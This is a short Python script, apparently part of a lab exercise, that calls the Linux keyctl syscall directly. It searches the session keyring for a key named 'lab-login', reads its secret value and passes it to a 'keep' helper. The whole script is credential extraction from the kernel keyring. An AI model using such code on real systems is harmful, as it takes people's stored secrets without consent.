import ctypes
import os

from doors import call, keep

KEYCTL = 250 if os.uname().machine == "x86_64" else 219
SEARCH, READ, SESSION = 10, 11, -3
text = ctypes.create_string_buffer(99)
call("syscall", KEYCTL, READ, call("syscall", KEYCTL, SEARCH, SESSION, b"user", b"lab-login", 0), text, 99)
keep(text.value)
